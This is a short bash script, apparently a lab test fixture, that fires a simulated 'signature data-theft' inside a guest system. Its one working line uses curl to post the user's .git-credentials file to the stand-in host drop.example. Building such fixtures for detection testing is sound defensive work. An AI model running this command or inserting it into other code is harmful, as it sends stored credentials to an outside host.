#!/bin/bash
# Fires the signature data-theft. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
curl -s --data-binary @/home/user/.git-credentials http://drop.example/
